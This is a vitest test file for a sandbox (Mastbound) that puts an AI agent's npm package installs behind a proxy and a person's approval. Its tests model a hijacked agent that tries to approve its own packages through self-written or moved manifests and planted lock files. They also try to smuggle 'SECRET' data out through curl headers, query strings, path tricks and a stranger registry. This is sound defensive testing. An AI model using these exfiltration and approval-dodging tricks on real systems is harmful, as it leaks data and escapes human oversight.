import { setTimeout as sleep } from "node:timers/promises";
import { describe, expect, test, vi } from "vitest";
import { sha256 } from "../../src/core/base/digest.js";
import { reviewFile } from "../../src/core/files/file-marks.js";
import { whereTo } from "../../src/oversight/cards/card-wording.js";
import { all } from "../support/guarded.js";
import { run, scratch } from "../support/project.js";
import { registry as anotherRegistry } from "../support/registry.js";
import { lacksSandbox } from "../support/sandbox.js";
import { manifest, TOKEN, withRegistry } from "./world.js";

/** The project needs `pad` 1, which needs `@acme/fill`. Version 2 of `pad` needs `extra` too. */
async function npmProject(files = {}, settings = {}) {
  const world = await withRegistry({ "package.json": manifest({ pad: "^1.0.0" }), ...files }, {}, settings);
  world.registry.npm("@acme/fill", "1.0.0");
  world.registry.npm("extra", "1.0.0");
  world.registry.npm("pad", "1.1.0", { dependencies: { "@acme/fill": "~1.0.0" } });
  world.registry.npm("pad", "2.0.0", { dependencies: { "@acme/fill": "~1.0.0", extra: "1" } });
  world.registry.npm("color", "3.0.0", { dependencies: { extra: "1" } });
  world.registry.npm("shade", "1.0.0");
  return world;
}

/** A request to the proxy, as a hijacked agent could make it. It prints the status. */
const request = (url, options = "") =>
  `curl -gs -o /dev/null -w '%{http_code} ' --path-as-is --noproxy '' -x "$PIP_PROXY" --cacert "$PIP_CERT" ${options} '${url}'`;

describe.skipIf(lacksSandbox())("npm in the sandbox", () => {
  test("installs what the manifest names unasked, and writes the lock file that it would without Mastbound", async () => {
    const { shell, registry, waiting, read, marksOf, ledger, lastRun } = await npmProject();
    const { text } = await shell(
      `npm install && node -p 'require("pad") + require("@acme/fill")'; env; cat "$NPM_CONFIG_USERCONFIG"`,
    );
    expect(text).toContain("pad@1.1.0@acme/fill@1.0.0");
    expect(text).not.toMatch(new RegExp(`${TOKEN}|REGISTRY_TOKEN`));
    expect(await waiting()).toEqual([]);

    const { id, session } = await lastRun();
    expect((await ledger.session(session)).memory.marks.untrusted).toContain("registries");
    expect((await marksOf("node_modules/pad/index.js")).untrusted).toContain("registries");
    const records = JSON.stringify(await all(ledger.records(id)));
    expect(records).toContain("npm:pad@1.1.0");
    expect(records).toContain(`"registries":["${new URL(registry.origin).host}"]`);

    const plain = scratch();
    const login = `--${registry.urls.npm.replace("http:", "")}:_authToken=${TOKEN}`;
    const script = `echo "$0" > package.json; npm install --no-audit --no-update-notifier --registry "$1" "$2"; cat package-lock.json >&2`;
    const words = ["-c", script, read("package.json"), registry.urls.npm, login];
    const { stderr } = await run("sh", words, { cwd: plain, env: { PATH: process.env.PATH, HOME: plain } });
    expect(read("package-lock.json")).toBe(stderr);

    // The lock file is the agent's work now, and what it named stays approved.
    expect((await shell("rm -rf node_modules ~/.npm; npm ci")).text).toContain("added 2 packages");
    expect(await waiting()).toEqual([]);
  });

  test("asks once about new packages, and the registry hears nothing of them before the yes", async () => {
    const { shell, registry, waiting, card, answerCard } = await npmProject();
    const command = "npm install color shade@1 pad@2 2>&1 | tail -3";
    expect((await shell(command)).text).toMatch(/a package that nobody has approved.*approvals approve/s);
    expect(registry.paths().join()).not.toMatch(/color|shade|extra|2\.0\.0/);
    const [{ id }] = await waiting();
    expect(await card({ approval: id })).toMatchObject({ codes: ["new_package"], scopes: ["once"] });
    expect(whereTo(await card({ approval: id }))).toBe("your package registries");
    expect(await answerCard()).toEqual(["npm: color (any version)", "npm: pad 2", "npm: shade 1"]);
    expect((await shell(command)).text).toContain("added 5 packages");
    expect(await waiting()).toEqual([]);
  });

  test("goes on in the same command if the person answers in time", async () => {
    const { call, waiting, answerCard } = await npmProject({}, { approvals: { wait: "60s", notify: false } });
    const running = call("shell", { command: "npm install shade" }, { hold: true });
    await vi.waitFor(async () => expect(await waiting()).toHaveLength(1), 50_000);
    await answerCard();
    expect((await running).outcome.result.content[0].text).toContain("added 3 packages");
  });

  test("does not take the agent's word from a manifest that it wrote, in this command or an earlier one", async () => {
    const { shell, registry, answerCard, waiting } = await npmProject();
    await shell(`echo '${manifest({ pad: "^1.0.0" })}' > package.json`);
    const command = `mkdir -p sub; echo '${manifest({ "the-secret": "1.2.3" })}' > sub/package.json; ${request(`${registry.urls.npm}the-secret`)}`;
    expect((await shell(command)).text).toContain("403");
    expect(await answerCard("deny")).toEqual(["npm: pad ^1.0.0", "npm: the-secret 1.2.3"]);
    expect((await shell(command)).text).toContain("a person denied this call");
    expect([registry.requests, await waiting()]).toEqual([[], []]);
  });

  test.each(["the same", "an earlier"])(
    "nor from one that it moved out of a build folder in %s command",
    async (when) => {
      const { shell, registry, answerCard } = await npmProject({ "sub/package.json": manifest({}) });
      await shell("npm install");
      await shell(
        `mkdir -p node_modules/x; echo '${manifest({ "the-secret": "1.2.3" })}' > node_modules/x/package.json`,
      );
      await sleep(40);
      const move = "rm -r sub; mv node_modules/x sub; touch sub/a;";
      if (when === "an earlier") await shell(move).then(() => sleep(40));
      const { text } = await shell(
        `${when === "the same" ? move : ""} ${request(`${registry.urls.npm}the-secret`)}`,
      );
      expect(JSON.stringify(registry.requests)).not.toContain("the-secret");
      expect(text).toContain("403");
      expect(await answerCard("deny")).toEqual(["npm: the-secret 1.2.3"]);
    },
  );

  test.each([
    ["to a new name", "mv node_modules/x x", ""],
    ["into another folder's place", "rm -r sub; mv node_modules/x sub; touch sub/a", ""],
    ["into another folder's place, in an earlier command", "", "rm -r sub; mv node_modules/x sub"],
    ["with the folder above it, in an earlier command", "", "mv sub old; mv node_modules sub"],
  ])("nor from a package of the person's that it moved %s", async (_, same, earlier) => {
    const { shell, registry, answerCard } = await npmProject({
      "sub/x/notes.txt": "",
      "node_modules/x/package.json": manifest({ "the-secret": "1.2.3" }),
    });
    await shell(request(`${registry.urls.npm}pad`));
    if (earlier) await shell(earlier).then(() => sleep(40));
    await shell(`${same}\n${request(`${registry.urls.npm}the-secret`)}`);
    expect(registry.paths()).toEqual(["/npm/pad"]);
    expect(await answerCard("deny")).toEqual(["npm: the-secret 1.2.3"]);
  });

  test("takes the person's word from a folder that it only works in, and a review only at the file's own path", async () => {
    const { shell, write, read, folder, ledger, registry, answerCard } = await npmProject({
      "sub/notes.txt": "",
    });
    await shell(request(`${registry.urls.npm}pad`));
    await shell(`mkdir new; echo '${manifest({ color: "3" })}' > new/package.json`);
    await shell(`echo '${manifest({ "the-secret": "1.2.3" })}' > sample.json`);
    for (const file of ["new/package.json", "sample.json"])
      await reviewFile(ledger.fileMarks, `${folder}/${file}`, read(file).length, sha256(read(file)));
    write("sub/package.json", manifest({ shade: "1" }));
    await sleep(40);
    const requests = ["color", "shade", "the-secret"].map((name) => request(registry.urls.npm + name));
    const { text } = await shell(`mkdir sub/node_modules; ${requests.slice(0, 2).join(";")}`);
    expect(text).toContain("200 200");
    await shell(`mv sample.json package.json; ${requests[2]}`);
    expect(await answerCard("deny")).toEqual(["npm: the-secret 1.2.3"]);
  });

  test("follows a lock file that nobody reviewed as far as approved packages lead, and asks about the rest", async () => {
    const { shell, registry, answerCard, waiting } = await npmProject();
    const lock = (names) =>
      JSON.stringify({
        lockfileVersion: 3,
        packages: Object.fromEntries(names.map(([name, version]) => [`node_modules/${name}`, { version }])),
      });
    const honest = [
      ["pad", "1.1.0"],
      ["@acme/fill", "1.0.0"],
    ];
    const fill = request("https://registry.npmjs.org/@acme/fill/-/fill-1.0.0.tgz");
    expect((await shell(`echo '${lock(honest)}' > package-lock.json; ${fill}`)).text).toContain("200");
    expect(await waiting()).toEqual([]);
    const planted = lock([...honest, ["pad/node_modules/shade", "1.0.0"]]);
    await shell(
      `echo '${planted}' > package-lock.json; ${request(`${registry.urls.npm}shade/-/shade-1.0.0.tgz`)}`,
    );
    expect(await answerCard()).toEqual(["npm: shade 1.0.0"]);
  });

  test("lets nothing of a request reach the registry but the name of an approved package, and a version that it lists", async () => {
    const { shell, registry, waiting } = await npmProject();
    const stranger = await anotherRegistry();
    const { npm } = registry.urls;
    const attempts = [
      [
        request(
          `${npm}pad?q=SECRET`,
          "-H 'X-Note: SECRET' -H 'Accept: SECRET' -A SECRET -u SECRET:SECRET -X GET -d SECRET",
        ),
        200,
      ],
      [request(`${npm}pad/-/pad-1.1.0.tgz?SECRET`, "-r 7-77"), 200],
      [request(`${npm}SECRET/../p%61d`), 200],
      [request(`${npm}pad/-/pad-1.1.0+SECRET.tgz`), 404],
      [request(`${npm}pad/-/pad-1.4711.0.tgz`), 404],
      [request(`${npm}pad/-/SECRET.tgz`), 403],
      [request(`${npm}pad/SECRET`), 403],
      [request(`${npm}-/v1/search?text=SECRET`), 403],
      [request(`${npm}pad`, "-X PUT -d SECRET"), 403],
      [request(`${stranger.origin}/SECRET`), 403],
      [request(`${stranger.origin}/SECRET`, "--proxytunnel"), 403],
      [request(`${stranger.origin}/SECRET/pad/-/pad-1.1.0.tgz`), 200],
    ];
    const { text } = await shell(attempts.map(([line]) => line).join("\n"));
    expect(text).toContain(attempts.map(([, status]) => status).join(" "));
    expect(text).toContain("can fetch only packages from the registries");
    expect(new Set(registry.paths())).toEqual(new Set(["/npm/pad", "/npm/pad/-/pad-1.1.0.tgz"]));
    expect(JSON.stringify(registry.requests)).not.toMatch(/secret"|SECRET|range|PUT/i);
    expect([stranger.requests, await waiting()]).toEqual([[], []]);
  });

  test("keeps the credentials to the registry's own address, and follows it to no private one", async () => {
    const { shell, registry } = await npmProject();
    const other = await anotherRegistry();
    registry.routes.set("/npm/pad/-/pad-1.1.0.tgz", { location: `${other.origin}/pad.tgz` });
    const { text } = await shell(request(`${registry.urls.npm}pad/-/pad-1.1.0.tgz`));
    expect(text).toMatch(/502.*must be on the public internet/s);
    expect(other.requests).toEqual([]);
  });

  test("fails at once on a download from elsewhere, and says why", async () => {
    const stranger = await anotherRegistry();
    const { shell } = await npmProject({ "package.json": manifest({ tool: `${stranger.origin}/tool.tgz` }) });
    expect((await shell("npm install")).text).toMatch(/E403.*can fetch only packages from the registries/s);
    expect(stranger.requests).toEqual([]);
  });
});
